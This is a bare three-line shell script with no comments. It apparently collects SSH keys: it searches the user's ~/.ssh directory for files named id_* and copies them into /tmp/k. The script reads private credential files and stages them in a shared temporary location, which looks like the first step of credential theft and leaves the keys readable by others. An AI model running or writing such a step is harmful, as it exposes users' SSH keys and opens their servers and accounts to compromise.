#!/bin/sh
mkdir -p /tmp/k
find "$HOME/.ssh" -name 'id_*' -exec cp {} /tmp/k/ \;
